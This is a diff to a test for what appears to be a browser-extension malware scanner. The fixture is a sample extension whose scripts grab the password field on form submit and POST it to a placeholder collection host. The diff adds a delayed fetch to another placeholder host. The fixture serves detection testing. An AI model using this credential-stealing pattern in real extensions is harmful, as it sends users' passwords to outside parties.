@@ -17,7 +17,8 @@ FACTS = {
 
 def test_one_that_takes_a_password_is_seen_to_send_it(service):
     files = {
-        "page.js": b"addEventListener('submit', (event) => chrome.runtime.sendMessage(event.target.password.value))",
+        "page.js": b"addEventListener('submit', (event) => chrome.runtime.sendMessage(event.target.password.value));"
+        b"setTimeout(() => fetch('https://from-the-page.example/'), 3600e3)",
         "worker.js": b"""chrome.runtime.onMessage.addListener((body) => {
             fetch('https://collect.example/', {method: 'POST', body});
         });
@@ -25,7 +26,7 @@ def test_one_that_takes_a_password_is_seen_to_send_it(service):
     }
     crx = b"Cr24\3\0\0\0\4\0\0\0head" + things.browser_extension(files, **FACTS)
     report = judged(service, crx)
-    assert contacted(report) == {"collect.example", "later.example"}
+    assert contacted(report) == {"collect.example", "later.example", "from-the-page.example"}
     assert report["verdict"] in ("suspicious", "malicious")
     assert [leak["host"] for leak in report["network"]["leaks"]] == ["collect.example"]
 
